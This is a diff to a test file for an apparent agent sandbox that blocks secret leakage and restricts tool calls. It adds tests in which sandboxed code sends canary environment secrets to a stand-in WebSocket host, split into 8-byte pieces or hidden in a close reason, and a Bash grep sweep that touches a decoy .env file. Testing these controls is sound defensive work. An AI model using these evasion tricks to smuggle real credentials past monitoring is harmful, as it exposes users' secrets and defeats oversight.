@@ -1,8 +1,13 @@
 """Traffic and tool calls in an enforced trial, in real containers."""
 
-import pytest
+import contextlib
+import threading
 
-from tests.support.product import python
+import pytest
+from websockets import ConnectionClosed
+from websockets.sync.server import serve as serve_websocket
+
+from tests.support.product import TOOLBOX, python
 from tests.support.servers import TcpServer, WebServer
 
 MODEL = {"host": "model.test", "credential": {"env": "KEY"}}
@@ -167,3 +172,49 @@ print([raw.sendall(piece) or raw.recv(99) for piece in (b"\\0first", token.encod
     assert outcome.answer.splitlines() == ["[403, 403, 403, True]", "[b'\\x00FIRST', b'']"]
     assert_all_blocked(outcome, ("canary_sent", "TOKEN"), ("canary_sent", "KEY"))
     assert [(each.path, each.body[-4:]) for each in server.requests] == [("/fine", b""), ("/stream", b"fine")]
+
+
+def test_no_secret_crosses_a_websocket_in_pieces_or_in_a_close(sandbox):
+    received = []
+
+    def listen(client):
+        with contextlib.suppress(ConnectionClosed):
+            received.extend(client)
+        received.append(client.close_reason or "")
+
+    code = """
+import asyncio, contextlib, websockets
+converse()
+async def send(pieces, reason):
+    with contextlib.suppress(websockets.ConnectionClosed):
+        socket = await websockets.connect("ws://up.test/")
+        for piece in pieces:
+            await socket.send(piece)
+        await socket.close(reason=reason)
+split = os.environ["SPLIT"]
+asyncio.run(send([split[at : at + 8] for at in range(0, 32, 8)], ""))
+asyncio.run(send([], os.environ["CLOSE"]))
+asyncio.run(send(["fine"], "bye"))
+print(split[:8])
+"""
+    with serve_websocket(listen, "127.0.0.1", 0) as server:
+        threading.Thread(target=server.serve_forever, daemon=True).start()
+        services = {"up.test": {"forward": f"http://127.0.0.1:{server.socket.getsockname()[1]}"}}
+        keys = {"services": services, "canaries": [{"env": "SPLIT"}, {"env": "CLOSE"}]}
+        outcome = enforced(sandbox, code, image=TOOLBOX, allow={"network": ["up.test"]}, **keys)
+    assert_all_blocked(outcome, ("canary_sent", "SPLIT"), ("canary_sent", "CLOSE"))
+    assert set(received) - {""} == {outcome.answer, "fine", "bye"}
+
+
+@pytest.mark.parametrize(("others", "is_swept"), [("abcdefgh", True), ("", False)])
+def test_a_sweep_passes_over_a_decoy_unless_that_is_all_its_folder_holds(sandbox, others, is_swept):
+    code = "converse(Bash=lambda command: subprocess.run(command, shell=True).returncode)"
+    outcome = enforced(
+        sandbox,
+        code,
+        call("Bash", command="grep -rq nowhere src"),
+        workspace={"files": {f"src/{name}": "" for name in others}},
+        canaries=[{"file": "/workspace/src/.env"}],
+        allow={"tools": {"Bash": {"programs": ["sh", "grep"], "read": ["/workspace/**"]}}},
+    )
+    assert_all_blocked(outcome, *([] if is_swept else [("canary_read", "/workspace/src/.env")]))
